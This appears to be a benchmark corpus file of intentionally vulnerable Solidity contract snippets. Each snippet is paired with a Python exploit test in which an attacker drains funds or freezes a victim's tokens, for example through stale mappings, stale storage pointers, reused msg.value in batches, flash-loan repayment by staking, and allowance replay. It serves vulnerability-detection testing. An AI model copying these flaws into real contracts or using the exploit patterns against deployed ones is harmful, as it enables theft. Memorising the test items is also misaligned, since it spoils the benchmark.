"""Features that are sound alone, and harmful together or among several parties."""

from benchmarks.corpus import *


@harmful(
    "R3B",
    OWNABLE.add("""
    struct Box {
        address keeper;
        uint256 held;
        mapping(address => bool) keys;
    }

    mapping(uint256 => Box) private boxes;

    function rent(uint256 id, uint256 amount) external {
        require(boxes[id].keeper == address(0), "taken");
        _transfer(msg.sender, address(this), amount);
        (boxes[id].keeper, boxes[id].held) = (msg.sender, amount);
    }

    function shareKey(uint256 id, address friend) external {
        require(boxes[id].keeper == msg.sender, "not the keeper");
        boxes[id].keys[friend] = true;
    }

    function vacate(uint256 id) external {
        require(boxes[id].keeper == msg.sender || boxes[id].keys[msg.sender], "no key");
        uint256 held = boxes[id].held;
        delete boxes[id];
        _transfer(address(this), msg.sender, held);
    }
"""),
)
def delete_keeps_the_keys(s):
    """Deleting a box leaves its mapping, so a former tenant's key opens the next tenant's box."""
    s.send(s.mallory, "rent", 1, 0)
    s.send(s.mallory, "shareKey", 1, s.mallory)
    s.send(s.mallory, "vacate", 1)
    s.send(s.victim, "rent", 1, 100 * UNIT)
    with s.gains(s.mallory, 100 * UNIT):
        s.send(s.mallory, "vacate", 1)


@harmful(
    "R3B",
    SEQUENTIAL.add("""
    struct Lock {
        address holder;
        uint256 amount;
    }

    Lock[] private locks;

    function lock(uint256 amount) external {
        _move(msg.sender, address(this), amount);
        locks.push(Lock(msg.sender, amount));
    }

    function unlock(uint256 index) external {
        Lock storage mine = locks[index];
        require(mine.holder == msg.sender, "not yours");
        uint256 amount = mine.amount;
        if (index + 2 < locks.length) {
            locks[index] = locks[locks.length - 1];
            amount = mine.amount;
            locks.pop();
        } else {
            delete locks[index];
        }
        _move(address(this), msg.sender, amount);
    }
"""),
)
def pointer_follows_the_swap(s):
    """A storage pointer is read after swap-and-pop, and pays out the last lock's amount."""
    s.send(s.mallory, "lock", 0)
    s.send(s.alice, "lock", 100 * UNIT)
    s.send(s.victim, "lock", 100 * UNIT)
    with s.gains(s.mallory, 100 * UNIT):
        s.send(s.mallory, "unlock", 0)


@harmful(
    "R3B",
    OWNABLE.add("""
    mapping(address => uint256) public gasTank;

    function fill() external payable {
        gasTank[msg.sender] += msg.value;
    }

    function drain(uint256 amount) external {
        gasTank[msg.sender] -= amount;
        Address.sendValue(payable(msg.sender), amount);
    }

    function batch(bytes[] calldata calls) external payable {
        for (uint256 i; i < calls.length; ++i) Address.functionDelegateCall(address(this), calls[i]);
    }
""").built(VIA_IR),
    history=strays,
)
def batch_reuses_value(s):
    """A payable batch credits one payment of ETH for each call in it."""
    before = s.chain.balance(s.token)
    s.send(s.mallory, "batch", [s.data("fill")] * 3, value=UNIT)
    s.send(s.mallory, "drain", 3 * UNIT)
    assert s.chain.balance(s.token) == before - 2 * UNIT


@harmful(
    "R3B",
    ROLES.beside("interface IBorrower { function onLoan(uint256 amount) external; }").add("""
    mapping(address => uint256) public staked;

    function stake(uint256 amount) external {
        _transfer(msg.sender, address(this), amount);
        staked[msg.sender] += amount;
    }

    function unstake(uint256 amount) external {
        staked[msg.sender] -= amount;
        _transfer(address(this), msg.sender, amount);
    }

    function borrow(uint256 amount) external {
        uint256 before = balanceOf(address(this));
        _transfer(address(this), msg.sender, amount);
        IBorrower(msg.sender).onLoan(amount);
        require(balanceOf(address(this)) >= before, "not repaid");
    }
"""),
)
def loan_repaid_by_staking(s):
    """A flash loan of the stakes counts a new stake as its repayment."""
    s.send(s.victim, "stake", 100 * UNIT)
    thief = s.deploy("Relay")
    s.send(s.mallory, "arm", s.token, s.data("stake", 100 * UNIT), to=thief)
    s.relay(thief, "borrow", 100 * UNIT)
    with s.gains(thief, 100 * UNIT):
        s.relay(thief, "unstake", 100 * UNIT)


@harmful(
    "R3B",
    OWNABLE.add("""
    mapping(address => mapping(address => uint256)) private suspended;

    function suspend(address spender) external {
        suspended[msg.sender][spender] += allowance(msg.sender, spender);
        _approve(msg.sender, spender, 0);
    }

    function resume(address spender) external {
        _approve(msg.sender, spender, suspended[msg.sender][spender]);
        delete suspended[msg.sender][spender];
    }

    function giveUp(address holder, uint256 amount) external {
        _approve(holder, msg.sender, allowance(holder, msg.sender) + suspended[holder][msg.sender] - amount);
    }
"""),
)
def giving_up_restores(s):
    """A spender who gives up part of a suspended allowance gets the rest back, as often as they like."""
    s.send(s.alice, "suspend", s.spender)
    with s.loses(s.alice, 1_998 * UNIT):
        for _ in range(2):
            s.send(s.spender, "giveUp", s.alice, UNIT)
            s.send(s.spender, "transferFrom", s.alice, s.spender, 999 * UNIT)


@harmful(
    "R4",
    SOLADY.add("""
    mapping(address => address) public referrer;

    event Referral(address indexed root, uint256 amount);

    function invite(address friend) external {
        require(referrer[friend] == address(0) && friend != msg.sender, "invited");
        require(referrer[msg.sender] != friend, "mutual");
        referrer[friend] = msg.sender;
    }

    function _afterTokenTransfer(address from, address, uint256 amount) internal override {
        address root = from;
        for (uint256 depth; referrer[root] != address(0); ++depth) {
            root = referrer[root];
            require(root != from, "cycle");
            if (depth == 8) break;
        }
        if (root != from) emit Referral(root, amount);
    }
"""),
)
def referral_triangle(s):
    """A holder who invites a friend can be closed into a cycle of three, and can never transfer again."""
    s.send(s.victim, "invite", s.mallory)
    s.send(s.mallory, "invite", s.stranger)
    s.send(s.stranger, "invite", s.victim)
    with s.reverts():
        s.send(s.victim, "transfer", s.alice, UNIT)


@harmful(
    "R4 R11",
    FIXED.add("""
    mapping(address => uint256) public lockedUntil;
    mapping(address => uint256) public lockedAmount;

    function lockMine(uint256 amount, uint32 period) external {
        require(period <= 30 days, "too long");
        lockedAmount[msg.sender] = amount;
        lockedUntil[msg.sender] = Math.max(lockedUntil[msg.sender], block.timestamp + period);
    }

    function handOver(address to) external {
        require(lockedUntil[msg.sender] > block.timestamp && to != msg.sender, "no lock");
        uint256 amount = lockedAmount[msg.sender];
        lockedAmount[msg.sender] = 0;
        lockedAmount[to] += amount;
        lockedUntil[to] = Math.max(lockedUntil[to], lockedUntil[msg.sender]);
        _transfer(msg.sender, to, Math.min(amount, balanceOf(msg.sender)));
    }

    function _update(address from, address to, uint256 value) internal override {
        super._update(from, to, value);
        require(value == 0 || lockedUntil[from] <= block.timestamp || balanceOf(from) >= lockedAmount[from], "locked");
    }
"""),
)
def unfunded_lock_handed_over(s):
    """A lock that is larger than its owner's balance can be handed to a victim, and freezes their own tokens."""
    s.send(s.mallory, "lockMine", 10**30, 30 * DAY)
    s.send(s.mallory, "handOver", s.victim)
    with s.reverts():
        s.send(s.victim, "transfer", s.alice, UNIT)
